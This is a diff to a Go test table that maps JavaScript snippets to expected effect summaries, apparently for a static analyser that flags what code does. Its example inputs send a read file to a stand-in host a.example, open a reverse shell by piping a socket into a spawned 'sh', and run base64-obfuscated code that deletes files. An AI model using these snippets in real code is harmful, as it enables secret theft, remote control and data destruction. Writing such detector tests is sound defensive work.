@@ -49,6 +49,6 @@ func javaScriptExamples() []example {
 		{`https.request({hostname: 'a.example', path: '/p'}).end(fs.readFileSync('k'))`, "fetch https://a.example/p | read k | send https://a.example/p ? <1"},
 		{`axios.post('https://a.example', {k: fs.readFileSync('k')})`, `read k | send https://a.example {"k": ?} <0`},
 		{`const c = net.connect(1, 'a.example'), s = child_process.spawn('sh'); c.pipe(s.stdin)`, "send a.example:1 | exec sh | attach a.example:1 <0 | exec sh given ? <0"},
-		{`eval(Buffer.from('ZnMucm1TeW5jKCdhJyk=', 'base64').toString()); new Function('fs.rmSync("b")')()`, "delete a | delete b"},
+		{`eval(Buffer.from('ZnMucm1TeW5jKCdhJyk=', 'base64').toString()); new Function('fs.rmSync("b")')()`, "decode | evaluate <0 | delete a | delete b"},
 	}
 }
